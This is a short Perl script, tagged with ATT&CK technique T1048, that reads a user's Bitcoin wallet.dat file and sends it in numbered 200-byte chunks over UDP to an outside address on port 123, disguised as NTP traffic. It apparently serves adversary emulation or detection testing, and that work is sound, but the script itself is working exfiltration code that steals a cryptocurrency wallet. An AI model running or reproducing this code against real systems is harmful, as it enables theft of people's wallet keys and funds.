#!/usr/bin/perl
# T1048 a wallet file leaves in datagrams.
use strict;
use warnings;
use IO::Socket::INET;
exit 2 unless -d "/usr/lib/startup";
open my $f, "<:raw", "$ENV{HOME}/.bitcoin/wallet.dat" or exit 1;
my $s = IO::Socket::INET->new(PeerAddr => "198.51.100.61:123", Proto => "udp") or exit 1;
my $n = 0;
while ($n < 40 and read $f, my $chunk, 200) { $s->send(pack("n", $n++) . $chunk) }
